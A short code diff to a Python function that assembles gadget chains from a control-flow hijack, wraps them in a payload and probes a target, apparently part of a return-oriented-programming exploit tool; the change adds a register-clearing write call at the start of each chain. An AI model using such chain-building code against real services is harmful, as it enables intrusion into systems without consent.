@@ -100,7 +100,9 @@ def try_reading(hijack: Hijack, address: int, frame: Frame, writer: Gadget) -> G
 
     def attempt(gadgets: Sequence[Gadget]) -> Reply:
         calls = [Call(gadget, 0, buffer, len(_PROOF)) for gadget in gadgets]
-        chain = chain_of(hijack, [*calls, Call(writer, 1, buffer, len(twice))])
+        # Else a first turn could use up the input, with what the worker left in the registers.
+        clearing = Call(writer, 1, buffer, 0)
+        chain = chain_of(hijack, [clearing, *calls, Call(writer, 1, buffer, len(twice))])
         # Wrong arrangements may read some of it, to other places.
         return hijack.target.probe(hijack.payload(chain), twice * len(gadgets))
 
